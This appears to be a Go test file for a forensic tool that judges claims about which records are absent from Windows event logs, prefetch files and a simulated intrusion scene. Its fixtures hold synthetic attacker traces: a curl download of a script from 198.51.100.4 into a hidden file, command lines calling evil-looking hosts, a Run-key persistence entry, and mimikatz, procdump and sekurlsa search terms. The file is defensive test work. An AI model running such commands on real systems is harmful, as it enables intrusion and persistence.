package verify_test

import (
	"math/rand/v2"
	"strings"
	"testing"
	"time"

	"github.com/daubert-dfir/daubert/internal/artifact"
	"github.com/daubert-dfir/daubert/internal/artifact/record"
	"github.com/daubert-dfir/daubert/internal/casefile"
	"github.com/daubert-dfir/daubert/internal/casefile/finding"
	"github.com/daubert-dfir/daubert/internal/format/evtx"
	"github.com/daubert-dfir/daubert/internal/testkit/corpus"
	"github.com/daubert-dfir/daubert/internal/testkit/scenetest"
)

// absent claims that the hours after noon, or all time if there are none, have no record of a kind with these fields.
func (c harness) absent(kind, fields string, hours ...float64) *finding.Finding {
	c.Helper()
	var period string
	for i, hour := range hours {
		period += []string{`'from':'`, `'to':'`}[i] + noon.Add(time.Duration(hour*float64(time.Hour))).Format(time.RFC3339) + `',`
	}
	return c.claim(`{'says':'absent','query':{'kind':'%s',%s'fields':{%s}}}`, kind, period, fields)
}

func TestAbsenceIsSoughtLoosely(t *testing.T) {
	const long = "AVERYLONGNAMEOFAPROGRAMTHATISCUT.EXE"
	hours := func(n time.Duration) time.Time { return noon.Add(n * time.Hour) }
	c := hostWith(t, map[string]string{
		"Prefetch/POWERSHELL.EXE-1.pf": prefetchOf(t, `\TOOLS\POWERSHELL.EXE`, hours(6), hours(2)),
		"Prefetch/OLD.EXE-1.pf":        prefetchOf(t, `\TOOLS\OLD.EXE`, hours(-2)),
		"Prefetch/LONG-1.pf":           prefetchOf(t, `\TOOLS\`+long[:29], hours(-2)),
	},
		defended(1116, "Threat Name", "Tool", "Path", `file:_C:\TMP\nc.ps1`),
		sysmonStart(`C:\a.exe`, `C:\b.exe`, `"C:\Program Files\b.exe" -x msupdater.chickenkiller.com`),
		monitored(3, "DestinationPort", "4433"),
	)
	for _, query := range [][2]string{
		{"evtx", `'EventID':1116,'Path':'C:\TMP\nc.ps1'`}, {"evtx", `'EventID':1116,'Path':'c:/tmp/nc'`},
		{"evtx", `'EventID':1,'CommandLine':'chickenkiller.com'`}, {"evtx", `'EventID':1,'CommandLine':'chickenkiller[.]com'`},
		{"evtx", `'EventID':1,'CommandLine':'b.exe -x'`}, {"prefetch", `'path':'C:\Tools\Power'`}, {"prefetch", `'executable':'` + long + `'`},
	} {
		c.expect(c.absent(query[0], query[1]), finding.Eliminated, "the query finds 1 record")
	}
	c.expect(c.absent("evtx", `'EventID':3,'DestinationPort':443`), finding.Inferred, "")
	c.expect(c.claim(`{'says':'counted','count':0,'query':{'kind':'evtx','fields':{'EventID':1,'CommandLine':'chicken'}}}`),
		finding.Eliminated, "finds 1 record")
	c.expect(c.claim(`{'says':'recorded','record':'%s','fields':{'Path':'C:\TMP\nc.ps1'}}`, c.find("1116", "nc.ps1")), finding.Inferred, "")
	c.expect(c.claim(`{'says':'recorded','record':'%s','fields':{'CommandLine':'chickenkiller.com'}}`, c.find("1", "chicken")),
		finding.Inferred, "")

	c.expect(c.absent("prefetch", `'executable':'POWERSHELL.EXE'`, 1, 3), finding.Eliminated, "finds 1 record")
	c.expect(c.absent("prefetch", `'executable':'POWERSHELL.EXE'`, -1, 1), finding.Hypothesis, "do not rule out this period")
	c.expect(c.absent("prefetch", `'executable':'OLD.EXE'`, -1, 1), finding.Inferred, "")
}

func TestAQueryTakesAFilter(t *testing.T) {
	c := hostWith(t, nil,
		sysmonStart(`C:\a.exe`, `C:\b.exe`, "b.exe evil.example.com"), sysmonStart(`C:\a.exe`, `C:\c.exe`, "c.exe"), monitored(3, "DestinationPort", "443"))
	count := func(n int, where string) *finding.Finding {
		return c.claim(`{'says':'counted','count':%d,'query':{'kind':'evtx','where':'%s'}}`, n, where)
	}
	absent := func(where string) *finding.Finding {
		return c.claim(`{'says':'absent','query':{'kind':'evtx','fields':{'EventID':1},'where':'%s'}}`, where)
	}
	two := count(2, "process.command_line ~ evil or destination.port < 1024")
	c.expect(two, finding.Inferred, "")
	if want := "2 evtx records where [process.command_line ~ evil or destination.port < 1024]"; !strings.Contains(two.Claims[0].Statement, want) {
		t.Errorf("%s", two.Claims[0].Statement)
	}
	c.expect(count(2, "process.command_line ~ evil"), finding.Eliminated, "finds 1 record")
	for where, reason := range map[string]string{
		"DestinationPort != (80, 443)": "in (a, b)", "CommandLine !~ *evil*": "no wildcard", "event.action != start": "is never",
		"host != elsewhere": "no one host is named",
	} {
		c.expect(count(3, where), finding.Hypothesis, reason)
	}
	c.expect(count(1, "(a = 1"), finding.Hypothesis, "character 1")
	c.expect(count(2, "event.description ~ start"), finding.Hypothesis, "no evidence")

	c.expect(absent("process.command_line ~ mimikatz or CommandLine ~ procdump"), finding.Inferred, "")
	c.expect(absent("process.command_line = example.com"), finding.Eliminated, "finds 1 record")
	c.expect(absent("CommandLine = *evil*"), finding.Hypothesis, "no wildcard")
	c.expect(absent("CommandLine != .exe"), finding.Eliminated, "finds 2 records")
	c.expect(absent("ComandLine ~ evil"), finding.Hypothesis, "check their names")
	for _, where := range []string{"event.action = logon", "EventID = 4624", "time > 2031-01-01", "event.outcome = failure"} {
		c.expect(absent(where), finding.Hypothesis, "coverage")
	}
}

func TestACountTakesWhatLooksLikeAPatternIfARecordHoldsIt(t *testing.T) {
	c := hostWith(t, nil, sysmonStart(`C:\a.exe`, `C:\b.exe`, "b.exe *"), sysmonStart(`C:\a.exe`, `C:\c.exe`, "c.exe"))
	for _, where := range []string{"CommandLine = b.exe *", "CommandLine != b.exe *"} {
		c.expect(c.claim(`{'says':'counted','count':1,'query':{'kind':'evtx','where':'%s'}}`, where), finding.Inferred, "")
	}
}

func TestAListOrPatternThatMatchesNothingAsWrittenIsNoAbsence(t *testing.T) {
	c := hostWith(t, nil, audited(4624, "LogonType", "3", "TargetUserName", "Administrator", "ElevatedToken", "%%1842",
		"IpAddress", "10.0.0.7", "ProcessName", `C:\Windows\System32\svchost.exe`,
		"LogonProcessName", "Advapi", "WorkstationName", "kali.example"))
	for reason, tests := range map[string][][2]string{
		"as a list or a pattern": {
			{"LogonType", "{3,10}"}, {"LogonType", "(3)"}, {"TargetUserName", "Guest, Administrator"}, {"TargetUserName", "eve; admin"},
			{"TargetUserName", "Admin%"}, {"TargetUserName", "^admin"}, {"TargetUserName", "/admin.+/"}, {"ProcessName", "svc*.exe"},
			{"ProcessName", `(?i)(mimikatz|svchost)\.exe`}, {"ProcessName", `%WINDOWS%\System32\svchost.exe`},
		},
		"without its domain or folder": {
			{"TargetUserName", `CORP\Administrator`}, {"TargetUserName", "administrator@corp.example"}, {"LogonProcessName", "advapi.exe"},
			{"LogonProcessName", `C:\Windows\advapi.exe`}, {"WorkstationName", "http://kali.example:8080/a"}, {"WorkstationName", "kali.example."},
		},
		"could not have matched": {
			{"LogonType", "network"}, {"LogonType", "2-10"}, {"LogonType", "3 &&"}, {"ElevatedToken", "Yes"}, {"IpAddress", "10.0.0.x"},
			{"IpAddress", "10.0.0.1-10.0.0.9"},
		},
		"": {{"LogonType", "(3, 10)"}, {"LogonType", "3|10"}, {"IpAddress", "10.0.0.0/8"}, {"TargetUserName", "Admin*"}},
	} {
		for _, test := range tests {
			c.expect(c.absent("evtx", `'EventID':4624,'`+test[0]+`':'`+test[1]+`'`), finding.Hypothesis, reason)
			const claim = `{'says':'counted','count':0,'query':{'kind':'evtx','fields':{'EventID':4624},'where':'%s = %s'}}`
			c.expect(c.claim(claim, test[0], test[1]), finding.Hypothesis, reason)
		}
	}
	c.expect(c.absent("evtx", `'EventID':4624,'LogonType':[3,10]`), finding.Hypothesis, "as a list")
	c.expect(c.claim(`{'says':'absent','query':{'kind':'evtx','fields':{'EventID':4624},'where':'logon.type = rdp'}}`),
		finding.Hypothesis, "remote_desktop")

	for _, fields := range []string{
		`'LogonType':10`, `'LogonType':[2,10]`, `'TargetUserName':'Guest, eve'`, `'TargetUserName':'WS01$'`, `'ElevatedToken':'%%1843'`,
		`'IpAddress':'10.0.0[.]8'`, `'IpAddress':'2001:db8::1'`, `'ProcessName':'C:\Program Files (x86)\svchost.exe'`,
		`'ProcessName':'a.dll,32'`, `'ProcessName':['svchost','Temp']`,
	} {
		c.expect(c.absent("evtx", `'EventID':4624,`+fields), finding.Inferred, "")
	}
}

func TestAHashIsAbsentOnlyWhereItsAlgorithmIsLogged(t *testing.T) {
	c := hostWith(t, nil, monitored(1, "Hashes", "SHA1="+strings.Repeat("a1", 20)+",IMPHASH="+strings.Repeat("b2", 16)))
	for digits, want := range map[int]string{32: "no md5 hashes", 40: "", 64: "no sha256 hashes"} {
		status, hash := finding.Hypothesis, strings.Repeat("c3", digits/2)
		if want == "" {
			status = finding.Inferred
		}
		c.expect(c.absent("evtx", `'EventID':1,'Hashes':'`+hash+`'`), status, want)
		c.expect(c.claim(`{'says':'absent','query':{'kind':'evtx','fields':{'EventID':1},'where':'process.hash = %s'}}`, hash), status, want)
	}
	c.expect(c.absent("evtx", `'EventID':1,'Hashes':'IMPHASH=`+strings.Repeat("c3", 16)+`'`), finding.Inferred, "")
}

func TestAbsenceNeedsALogThatWouldHaveShownIt(t *testing.T) {
	start := func(hour time.Duration, program, command string) evtx.Draft {
		return later(audited(4688, "NewProcessName", `C:\Windows\System32\`+program, "CommandLine", command), hour*time.Hour)
	}
	logon := func(hour time.Duration) evtx.Draft {
		return later(audited(4624, "TargetUserName", "eve"), hour*time.Hour)
	}
	const program = `'Channel':'Security','NewProcessName':'mim.exe'`

	off := hostWith(t, nil, start(0, "smss.exe", ""), logon(1), start(2, "lsass.exe", ""))
	off.expect(off.absent("evtx", program), finding.Hypothesis, "may not be set to log one")
	off.expect(off.absent("evtx", `'EventID':4624,'NewProcessName':'mim.exe'`), finding.Hypothesis, "check their names")

	turnedOff := later(audited(4719, "AuditPolicyChanges", "%%8448"), 4*time.Hour)
	on := hostWith(t, nil, logon(0), start(1, "a.exe", ""), start(3, "a.exe", ""), turnedOff, start(7, "a.exe", ""), start(9, "a.exe", ""))
	on.expect(on.absent("evtx", program, 1, 3), finding.Inferred, "")
	on.expect(on.absent("evtx", program, 7.5, 9), finding.Inferred, "")
	on.expect(on.absent("evtx", program, 0, 3), finding.Hypothesis, "covers only")
	on.expect(on.absent("evtx", program, 5, 6), finding.Hypothesis, "may have been turned off at 2025-03-04 16:00")
	on.expect(on.absent("evtx", `'EventID':4688,'CommandLine':'sekurlsa'`, 1, 3), finding.Hypothesis, "may not be set to log one")
	on.expect(on.absent("evtx", `'EventID':1102`), finding.Inferred, "")

	namesake := hostWith(t, nil, logged("Mitigations", "Microsoft-Windows-Security-Mitigations/KernelMode", 1, "A", "b"))
	namesake.expect(namesake.absent("evtx", `'Channel':'Security','EventID':1102`), finding.Hypothesis, "has no events of")

	numbered := func(d evtx.Draft, number uint64) evtx.Draft {
		d.RecordID = number
		return d
	}
	parted := open(t, folderWith(t, map[string]string{
		"old.evtx": logOf(t, logon(0), logon(2)), "new.evtx": logOf(t, numbered(logon(30), 10), numbered(logon(32), 15)),
	}))
	const user = `'EventID':4624,'TargetUserName':'mallory'`
	parted.expect(parted.absent("evtx", user, 0, 2), finding.Inferred, "")
	parted.expect(parted.absent("evtx", user, 1, 20), finding.Hypothesis, "no file of this log covers")
	parted.expect(parted.absent("evtx", user, 30, 32), finding.Hypothesis, "records are missing")
}

// The evidence is small, since every claim reads it again.
func searchedScene(t *testing.T) string {
	scene := scenetest.New(true)
	pc := scene.Windows("PC1", "10.0.0.5")
	session := pc.Desktop(scenetest.User("Jörg"), "203.0.113.9")
	tool := session.Explorer.Run(`C:\Users\Public\tool.exe -c "http://a.evil.example/x?y=1&z=%20" \\10.0.0.9\share\out.txt`)
	tool.Connect("2001:db8::7", 4433)
	tool.Set(`HKLM\Software\Microsoft\Windows\CurrentVersion\Run\Updater`, `%APPDATA%\u.exe /quiet`)
	session.InstallService("Helper", `"C:\Program Files\h.exe" -k`, "demand")
	session.RegisterTask("Nightly", `C:\Tools\n.exe /all`)
	scene.Append("PC1/C/Windows/Prefetch/TOOL.EXE-1.pf", []byte(prefetchOf(t, `\USERS\PUBLIC\TOOL.EXE`, scene.Now, scenetest.Start)))
	shell := scene.Linux("web01", scenetest.Enriched).SSH("deploy", "198.51.100.4")
	shell.Enter("curl", "-o", "/tmp/.x", "http://198.51.100.4/x.sh")
	shell.AddUser("backup2")
	return scene.Write(t)
}

func TestNoValueThatSearchFindsIsAbsent(t *testing.T) {
	t.Run("in a scene", func(t *testing.T) { sampleAbsences(t, searchedScene(t), 10_000) })
	t.Run("in Defender's log", func(t *testing.T) {
		sampleAbsences(t, corpus.Path(t, "cases/aptsim-win10/C/Windows/System32/winevt/Logs",
			"Microsoft-Windows-Windows Defender%4Operational.evtx"), 200)
	})
}

func sampleAbsences(t *testing.T, evidence string, samples int) {
	c, random := open(t, evidence), rand.New(rand.NewPCG(15, 2027))
	records, found := c.records(casefile.Query{}), map[string]bool{}
	for n := 0; n < samples; {
		r := records[random.IntN(len(records))]
		i := random.IntN(len(r.Fields))
		items := record.Items(r.View(), i)
		value := []rune(items[random.IntN(len(items))])
		// Part of a number is another number, and part of a log's name another log.
		if isWhole := strings.Trim(string(value), "0123456789abcdefx") == "" || artifact.IsRoutingField(r.Fields[i].Name); !isWhole {
			start := random.IntN(len(value))
			value = value[start : start+1+random.IntN(len(value)-start)]
		}
		text := []func(string) string{strings.ToLower, strings.ToUpper, strings.TrimSpace}[random.IntN(3)](string(value))
		if strings.TrimSpace(text) == "" {
			continue
		}
		if key := strings.ToLower(text); !found[key] {
			hits, _, err := c.gate.Snapshot().Search(t.Context(), c.gate.Coverage().Sources, casefile.Query{AnyOf: []string{text}}, 1)
			if found[key] = len(hits) > 0; err != nil || !found[key] {
				t.Fatalf("search does not find %q (%v)", text, err)
			}
		}
		query := &finding.Query{Host: r.Host, Kind: r.Kind, Fields: map[string]finding.Quote{r.Fields[i].Name: {text}}}
		if channel, _ := artifact.LogOf(r); channel != "" {
			query.Fields[artifact.ChannelField] = finding.Quote{channel}
		}
		if times := append(record.Items(r.View(), record.Index(r.View(), "run_times")), record.FormatTime(r.Time)); random.IntN(2) == 0 {
			query.From = times[random.IntN(len(times))]
			query.To = query.From
		}
		f := &finding.Finding{Submission: finding.Submission{Claims: []finding.Claim{{Says: finding.Absent, Query: query}}}}
		if err := c.gate.Judge(t.Context(), f); err != nil || f.Status != finding.Eliminated {
			t.Fatalf("%s is %s, though record %s holds it: %v (%v)", asJSON(query), f.Status, r.ID(), f.Reasons, err)
		}
		n++
	}
}
